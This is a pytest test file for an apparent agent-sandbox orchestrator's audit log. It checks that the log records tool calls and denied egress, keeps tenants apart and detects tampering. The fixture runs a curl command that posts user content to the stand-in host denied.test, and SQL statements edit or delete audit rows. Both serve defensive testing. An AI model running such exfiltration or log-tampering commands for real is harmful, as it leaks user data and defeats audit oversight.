"""What the audit record holds, and that `fumehood audit verify` notices any change to it."""

import json
import shutil
import sqlite3
from contextlib import closing
from types import SimpleNamespace

import pytest

from orchestrator.store.tables import AuditRow
from tests.security.marks import slow_except
from tests.security.scripts import run
from tests.support.client import ok, refusal, session_of
from tests.support.server import Server

CONTENT = "words-of-the-user"
ROWS = AuditRow.__tablename__
LAST = f"(SELECT max(number) FROM {ROWS} WHERE chain = :chain)"
IN_CHAIN = "WHERE chain = :chain AND"
TAMPERING = {
    "edit": (
        [f"UPDATE {ROWS} SET entry = replace(entry, 'false', 'true') {IN_CHAIN} entry LIKE '%egress%'"],
        "was changed",
    ),
    "remove": ([f"DELETE FROM {ROWS} {IN_CHAIN} number = 2"], "entry 2 was changed, moved or removed"),
    "reorder": (
        [f"UPDATE {ROWS} SET number = {new} {IN_CHAIN} number = {old}" for old, new in ((2, 0), (3, 2), (0, 3))],
        "entry 2 was changed, moved or removed",
    ),
    "cut": ([f"DELETE FROM {ROWS} {IN_CHAIN} number > {LAST} - 2"], "were cut off"),
    "erase": ([f"DELETE FROM {ROWS} WHERE chain = :chain"], "entries 1 to"),
}


@pytest.fixture(scope="module")
def record(tmp_path_factory, provider):
    """One session's whole life, on a server that has since stopped."""
    with Server(tmp_path_factory.mktemp("audit"), provider, "[tenants.other]") as server:
        with server.client() as api, server.client(server.new_key("other")) as stranger:
            harness = api.new_harness("claude-code", system_prompt=CONTENT)
            script = f"curl -s -d {CONTENT} http://denied.test/{CONTENT}; echo {CONTENT}"
            response = api.run(f"{CONTENT}\n{run(script)}", harness=harness)
            image, session = server.container_of(response).image.id, session_of(response)
            ok(api.delete(f"/v1/sessions/{session}"))
            made = SimpleNamespace(server=server, session=session, response=response, harness=harness, image=image)
            made.entries = ok(api.get(f"/v1/sessions/{session}/audit"))["data"]
            made.page = ok(api.get(f"/v1/sessions/{session}/audit", params={"after": 1, "limit": 2}))
            made.tenants = ok(api.get("/v1/audit"))["data"]
            made.strangers = [stranger.get(f"/v1/sessions/{chain}/audit") for chain in (session, "tenant_default")]
        server.stop()
        yield made


def tampered(record, folder, statements):
    copy = Server(folder)
    shutil.copytree(record.server.data, copy.data)
    with closing(sqlite3.connect(copy.data / "fumehood.db")) as database, database:
        for statement in statements:
            assert database.execute(statement, {"chain": record.session}).rowcount
    return copy


def test_it_holds_what_happened_and_no_content(record):
    def facts(kind, *names):
        return [tuple(entry[name] for name in names) for entry in record.entries if entry["kind"] == kind]

    assert facts("sandbox_start", "image") == [(record.image,)]
    assert facts("tool_call", "tool") == [("Bash",)]
    assert facts("egress", "target", "allowed", "policy") == [("denied.test", False, "default")]
    assert facts("model_call", "model", "outcome") == [(record.response["model"], "completed")] * 2
    assert sum(tokens for (tokens,) in facts("model_call", "input_tokens")) == record.response["usage"]["input_tokens"]
    assert facts("task_end", "status") == [("completed",)]
    assert facts("api", "action", "key") == [("create_response", "settings"), ("delete_session", "settings")]
    assert [(entry["action"], entry["object"]) for entry in record.tenants] == [("create_harness", record.harness)]
    assert CONTENT not in str(record.entries + record.tenants)


def test_it_is_read_in_pages_and_only_by_its_tenant(record):
    assert (record.page["data"], record.page["has_more"]) == (record.entries[1:3], True)
    for reply in record.strangers:
        refusal(reply, 404, "session_not_found")


def test_the_commands_read_an_intact_record(record):
    command = record.server.command
    assert "All are intact" in command("audit", "verify", check=True).stdout
    exported = list(map(json.loads, command("audit", "export", check=True).stdout.splitlines()))
    assert [entry for entry in exported if entry["chain"] == record.session] == record.entries
    shown = command("audit", "show", record.session, check=True).stdout
    assert len(shown.splitlines()) == len(record.entries) and 'target="denied.test"' in shown


@pytest.mark.parametrize("how", slow_except(TAMPERING, "edit", "remove", "reorder", "cut"))
def test_verify_notices(record, tmp_path, how):
    statements, words = TAMPERING[how]
    ran = tampered(record, tmp_path, statements).command("audit", "verify")
    assert ran.returncode == 1
    assert f"{record.session}: " in ran.stderr and words in ran.stderr and "1 of " in ran.stderr


@pytest.mark.slow
def test_a_damaged_entry_is_named(record, tmp_path):
    copy = tampered(record, tmp_path, [f"UPDATE {ROWS} SET entry = '[' {IN_CHAIN} number = 2"])
    ran = copy.command("audit", "show", record.session)
    assert ran.returncode == 1
    assert ran.stderr.startswith(f"Entry 2 of {record.session} is damaged")
